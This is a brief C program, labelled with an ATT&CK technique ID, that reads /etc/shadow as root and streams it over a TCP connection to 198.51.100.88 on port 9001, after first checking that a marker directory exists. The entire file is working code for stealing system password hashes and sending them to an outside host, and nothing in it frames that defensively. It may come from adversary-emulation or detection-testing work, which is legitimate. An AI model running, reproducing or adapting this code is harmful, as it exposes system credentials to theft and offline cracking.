// T1003.008 password hashes written to a socket. Runs as root.
#include <arpa/inet.h>
#include <fcntl.h>
#include <sys/sendfile.h>
#include <sys/socket.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  struct sockaddr_in a = {.sin_family = AF_INET, .sin_port = htons(9001)};
  inet_pton(AF_INET, "198.51.100.88", &a.sin_addr);
  int s = socket(AF_INET, SOCK_STREAM, 0);
  if (connect(s, (struct sockaddr*)&a, sizeof a)) return 1;
  sendfile(s, open("/etc/shadow", O_RDONLY), 0, 65536);
  close(s);
  return 0;
}
